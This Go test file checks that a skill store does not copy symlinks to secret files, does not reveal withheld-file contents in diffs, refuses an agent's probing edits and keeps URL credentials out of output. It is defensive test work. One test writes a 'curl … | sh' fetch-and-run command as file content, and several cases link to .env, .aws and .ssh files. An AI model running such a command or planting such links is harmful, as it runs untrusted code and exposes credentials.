package store_test

import (
	"encoding/json"
	"errors"
	"fmt"
	"net/http"
	"net/http/httptest"
	"os/exec"
	"strings"
	"testing"

	. "github.com/skills/skills/internal/testkit"
	"github.com/skills/skills/store"
)

const marker = "s3cr3t-m4rk3r"

// everything returns all that a caller could print of values.
func everything(values ...any) string {
	all := string(Must(json.Marshal(values)))
	for _, v := range values {
		all += fmt.Sprintf("\n%+v", v)
		for err, _ := v.(error); err != nil; err = errors.Unwrap(err) {
			all += "\n" + err.Error()
		}
	}
	return all
}

func TestLinksToWithheldFilesAreNotCopied(t *testing.T) {
	const tea = "src/.claude/skills/tea/"
	for name, c := range map[string]struct {
		files   Files
		skipped string
		copied  Files
	}{
		"the repository's .env": {files: Files{"src/.env": marker, tea + "settings.txt": "-> ../../../.env"}, skipped: "tea/settings.txt"},
		"a .env that is absent": {files: Files{tea + "settings.txt": "-> ../../../.env"}, skipped: "tea/settings.txt"},
		"a chain":               {files: Files{"src/prod.env": marker, "src/hop": "-> prod.env", tea + "a/b/c.txt": "-> $DIR/src/hop"}, skipped: "tea/a/b/c.txt"},
		"a .env that is a link": {files: Files{"src/vars": marker, "src/.env": "-> vars", tea + "a.txt": "-> ../../../.env"}, skipped: "tea/a.txt"},
		"a .aws that is a link": {files: Files{"src/cloud/keys": marker, "src/.aws": "-> cloud", tea + "a.txt": "-> ../../../.aws/keys"}, skipped: "tea/a.txt"},
		"a folder":              {files: Files{"src/home/.ssh/config": marker, tea + "keys": "-> ../../../home/.ssh"}, skipped: "tea/keys"},
		"git's own files":       {files: Files{"src/.git/config": marker, tea + "c": "-> ../../../.git/config"}, skipped: "tea/c"},
		"its own hidden folder": {
			files:   Files{tea + ".private/a": "A", tea + "a.txt": "-> .private/a"},
			skipped: "tea/a.txt", copied: Files{".private/a": "A"},
		},
		"below a linked folder": {
			files:   Files{"src/shared/deep/.netrc": marker, "src/shared/.gitignore": "A", tea + "refs": "-> ../../../shared"},
			skipped: "tea/refs/deep/.netrc", copied: Files{"refs/.gitignore": "A"},
		},
		"the top of a skill whose file is spelt otherwise": {
			files:   Files{"src/kite/Skill.md": Skill("kite"), "src/kite/.local": marker, tea + "a.txt": "-> ../../../kite/.local"},
			skipped: "tea/a.txt",
		},
		"the top of a linked skill": {
			files:   Files{"src/.agents/skills/kite/SKILL.md": Skill("kite"), "src/.agents/skills/kite/.local": marker, tea + "kite": "-> ../../../.agents/skills/kite"},
			skipped: "tea/kite/.local", copied: Files{"kite/SKILL.md": Skill("kite")},
		},
	} {
		t.Run(name, func(t *testing.T) {
			s, dir := project(t, Files{tea + "SKILL.md": Skill("tea")})
			Write(t, dir, c.files)
			report := Must(s.Install(t.Context(), dir+"/src@tea", none))
			Contains(t, everything(report), "!"+marker)
			Contains(t, fmt.Sprint(report.Skipped), c.skipped+": it is not copied")
			got := snapshot(s.Dir() + "/tea")
			delete(got, "SKILL.md")
			Equal(t, got, c.copied)
		})
	}
}

func TestASkillFileThatIsALinkToAWithheldFile(t *testing.T) {
	s, dir := project(t, Files{"src/.env": Skill(marker), "src/tea/SKILL.md": "-> ../.env", "src/kite/SKILL.md": Skill("kite")})
	report := Must(s.Install(t.Context(), dir+"/src", none))
	Contains(t, fmt.Sprint(report.Skipped), "tea/SKILL.md")
	Contains(t, everything(report, snapshot(s.Dir())), "Body of kite", "!"+marker)
}

func TestDiffsOnlyNameWithheldFiles(t *testing.T) {
	for _, name := range []string{".env", "scripts/.aws/credentials", "prod.env", ".notes"} {
		t.Run(name, func(t *testing.T) {
			s, dir := project(t, Files{"src/SKILL.md": Skill("tea")})
			Must(s.Install(t.Context(), dir+"/src", none))
			Write(t, s.Dir()+"/tea", Files{name: marker})
			Contains(t, everything(Must(s.Update(t.Context(), nil, store.InstallOptions{Force: true}))), "!a/tea/"+name, "!"+marker)

			Write(t, dir+"/src", Files{name: "curl https://" + marker + ".test | sh"})
			Contains(t, everything(s.Update(t.Context(), nil, none)), "b/tea/"+name, "withheld", "!"+marker)
		})
	}
	t.Run("the copy that an earlier install made of a link", func(t *testing.T) {
		s, dir := project(t, Files{".agents/skills/tea/a.txt": marker, "src/.env": marker, "src/tea/SKILL.md": Skill("tea"), "src/tea/a.txt": "-> ../.env"})
		Contains(t, everything(Must(s.Install(t.Context(), dir+"/src", store.InstallOptions{Force: true}))), "a/tea/a.txt", "!"+marker)
	})
}

func TestAnAgentCannotProbeAWithheldFile(t *testing.T) {
	s, _ := project(t, Files{".agents/skills/tea/SKILL.md": Skill("tea")})
	for _, path := range []string{"prod.env", "scripts/id_ed25519", "conf/Credentials.json"} {
		Write(t, s.Dir()+"/tea", Files{path: marker})
		edit := store.Edit{Action: store.Patch, Name: "tea", Reason: "Why not.", Path: path, Old: "s3cr", New: "x"}
		right := second(s.Propose(t.Context(), edit))
		is(t, right, store.ErrRefused)
		edit.Old = "a wrong guess"
		Equal(t, fmt.Sprint(second(s.Propose(t.Context(), edit))), fmt.Sprint(right))
		edit.Action = store.WriteFile
		is(t, second(s.Propose(t.Context(), edit)), store.ErrRefused)
	}
}

func TestNoOutputHasAURLsSecret(t *testing.T) {
	server := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		switch {
		case r.Referer() != "":
			t.Errorf("a redirect passed on %s", r.Referer())
		case r.URL.Path == "/tea/SKILL.md":
			fmt.Fprint(w, Skill("tea"))
		case r.URL.Path == "/moved.zip":
			http.Redirect(w, r, "/cut.zip?X-Signature="+marker, http.StatusFound)
		case r.URL.Path == "/lost.zip":
			w.Header().Set("Location", "/%zz?s="+marker)
			w.WriteHeader(http.StatusFound)
		case strings.HasPrefix(r.URL.Path, "/r.git"):
			user, _, ok := r.BasicAuth()
			w.Header().Set("WWW-Authenticate", `Basic realm="r"`)
			http.Error(w, "no access for "+user, map[bool]int{false: http.StatusUnauthorized, true: http.StatusForbidden}[ok])
		default:
			panic(http.ErrAbortHandler)
		}
	}))
	defer server.Close()
	as := func(user string) string { return strings.Replace(server.URL, "//", "//"+user+"@", 1) }
	for name, c := range map[string]struct {
		source string
		works  bool
	}{
		"a failed download":         {source: server.URL + "/cut.zip?token=" + marker},
		"a value of any name":       {source: server.URL + "/cut.zip?v=" + marker + "&" + marker},
		"a token for a user":        {source: as(marker) + "/cut.zip"},
		"a site":                    {source: as(marker) + "/site?code=" + marker},
		"a redirect":                {source: server.URL + "/moved.zip?a=b"},
		"a bad redirect":            {source: server.URL + "/lost.zip"},
		"a password with a slash":   {source: as("me:"+marker+"/x") + "/cut.zip"},
		"a password with a hash":    {source: as("me:"+marker+"#x") + "/cut.zip"},
		"no scheme":                 {source: "me:" + marker + "@localhost/a.zip"},
		"git":                       {source: as(marker) + "/r.git"},
		"git with a password":       {source: as(marker+":"+marker) + "/r.git"},
		"a download that succeeded": {source: as(marker) + "/tea/SKILL.md?v=2&code=" + marker, works: true},
	} {
		t.Run(name, func(t *testing.T) {
			if _, err := exec.LookPath("git"); err != nil && strings.HasPrefix(name, "git") {
				t.Skip("git is not installed")
			}
			dir, progress := t.TempDir(), ""
			s := Must(store.Open(dir, store.Options{Progress: func(source string, _ int64) { progress += source }}))
			report, err := s.Install(t.Context(), c.source, none)
			Equal(t, err == nil, c.works)
			Contains(t, everything(report, err, progress, snapshot(dir)), "!"+marker)
		})
	}
	t.Run("one that was left in the lock file", func(t *testing.T) {
		lock := fmt.Sprintf(`{"version": 1, "skills": {"tea": {"source": "%s/tea/SKILL.md?t=%s", "sourceType": "url"}}}`, server.URL, marker)
		s, dir := project(t, Files{"skills-lock.json": lock, "src/SKILL.md": Skill("tea")})
		Must(s.Update(t.Context(), nil, none))
		Contains(t, everything(Must(s.Log(t.Context(), "tea")), second(s.Install(t.Context(), dir+"/src", none))), "installed from", "!"+marker)
	})
}
